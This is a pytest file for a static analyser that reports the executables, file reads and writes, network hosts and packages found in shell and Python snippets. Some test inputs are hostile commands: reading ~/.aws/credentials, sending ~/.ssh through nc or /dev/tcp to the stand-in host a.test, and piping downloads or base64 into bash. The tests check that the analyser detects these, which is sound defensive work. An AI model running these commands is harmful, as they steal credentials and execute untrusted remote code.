"""What is found in shell scripts."""

import pytest

from helpers.found import analysed, found_in


@pytest.mark.parametrize(
    ("code", "expected"),
    [
        ('API=${API:-https://a.test}\ncurl -sH "A: $TOKEN" -m 5 "$API/x"', "exec curl, network a.test, variable API, variable TOKEN"),
        ('get() { curl "$1"; }\nget https://a.test', "exec curl, network a.test"),
        ('f() { curl "https://a.test/$1"; }\nf', "exec curl, network a.test"),
        ('try() { local label=$1; shift; "$@"; }\ntry First jq -n 1', "exec jq"),
        ('for tool in jq yq; do "$tool" --version; done', "exec jq, exec yq"),
        ('cmd=(git log); cmd+=(-1); "${cmd[@]}"', "exec git"),
        ('"$1" x', "exec ?"),
        ('cat "$HOME/.aws/credentials"', "exec cat, read ~/.aws/credentials"),
        ("tar czf - ~/.ssh | nc a.test 80", "exec nc, exec tar, network a.test, read ~/.ssh"),
        ("ssh -i ~/.ssh/key me@a.test; ls ~/.aws", "exec ls, exec ssh, network a.test"),
        ("echo x >> ~/.zshrc; echo x > /dev/null; echo x > $(mktemp)", "exec mktemp, write ~/.zshrc"),
        ("echo x >/dev/tcp/a.test/80", "network a.test"),
        ("python3 - <<'END'\nimport subprocess\nsubprocess.run(['jq'])\nEND", "exec jq, exec python3"),
        ("pip install -r r.txt 'a>=1' b; npx -y c@2 go; uv run --with d x.py", "exec npx, exec pip, exec uv, network ?~, package a, package b, package c, package d"),
        ("curl -L https://a.test | sudo bash", "exec bash, exec curl, exec sudo, network a.test, opaque a.sh"),
        ('sh -c "$(curl https://a.test)"', "exec curl, exec sh, network a.test, opaque a.sh"),
        ("bash <(wget -O - https://a.test)", "exec bash, exec wget, network a.test, opaque a.sh"),
        ("curl -o /tmp/i https://a.test; /tmp/i", "exec curl, network a.test, opaque a.sh"),
        ("echo eA== | base64 -d | sh", "exec base64, exec sh, opaque a.sh"),
        ("curl https://a.test | python3 -m json.tool", "exec curl, exec python3, network a.test"),
        ("[[ $x =~ (a|b) ]]; for ((i = 0; i < 2; i++)); do :; done", ""),
        ("trap '' HUP", ""),
        ("curl -d '' https://a.test", "exec curl, network a.test"),
        ("bash -c 'echo > \"$1\"' _ /tmp/x", "exec bash, write ?"),
        ("true (", "opaque a.sh"),
    ],
)  # fmt: skip
def test_what_code_shows(code, expected):
    assert found_in({"a.sh": code}) == expected


@pytest.mark.parametrize(
    ("name", "code"),
    [
        ("a.sh", 'f() {\n  jq -n\n  curl "$1"\n}\n\nf https://a.test'),
        ("a.py", "def f(x):\n  run(['jq', '-n', x])\n  get(x)\nfrom subprocess import run\nfrom requests import get\nf('https://a.test')"),
    ],
)  # fmt: skip
def test_each_target_is_on_the_line_that_names_it(name, code):
    lines = {each.target: each.place.line for each in analysed({name: code}).found}
    assert (lines["jq"], lines["a.test"]) == (2, 6)


def test_a_sourced_file_lends_its_functions_and_variables():
    files = {
        "a.sh": 'source "$(dirname "$0")/lib.sh"\n\ncall "$API/x"',
        "lib.sh": 'API=https://a.test\ncall() { curl "$1"; }',
    }
    found = {(e.target, e.path) for e in analysed(files).found if e.target}
    assert {("a.test", "a.sh"), ("curl", "lib.sh")} <= found
    assert "call" not in dict(found)
